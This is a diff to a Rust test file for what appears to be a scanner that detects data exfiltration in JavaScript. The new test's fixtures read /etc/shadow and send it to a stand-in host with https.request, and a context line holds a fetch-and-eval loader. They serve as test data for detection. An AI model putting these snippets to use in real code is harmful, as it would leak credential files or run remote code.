@@ -153,6 +153,21 @@ fn any_data_that_goes_to_a_drop_site_is_suspicious() {
 }
 
 #[test]
+fn a_write_to_a_connection_begins_at_its_opening_unless_a_branch_lies_between() {
+    let start = "const k = fs.readFileSync('/etc/shadow')\nconst q = https.request('https://c.test', r => r && r.resume())";
+    for (write, first_line) in [
+        ("q.end(k)", 2),
+        ("if (a) q.end(k)", 3),
+        ("if (a) return; q.end(k)", 3),
+        ("later(() => q.end(k))", 3),
+    ] {
+        let places = read(&[("a.js", &format!("{start}\n{write}"))]).places;
+        let place = places.iter().find(|place| place.what.ends_with(".end")).unwrap();
+        assert_eq!((place.line, place.end_line), (first_line, 3), "{write}");
+    }
+}
+
+#[test]
 fn only_a_dependency_may_run_a_file_of_a_public_repository() {
     let load =
         |host: &str| format!("exports.f = async () => eval(await (await fetch('https://{host}/a')).text())");
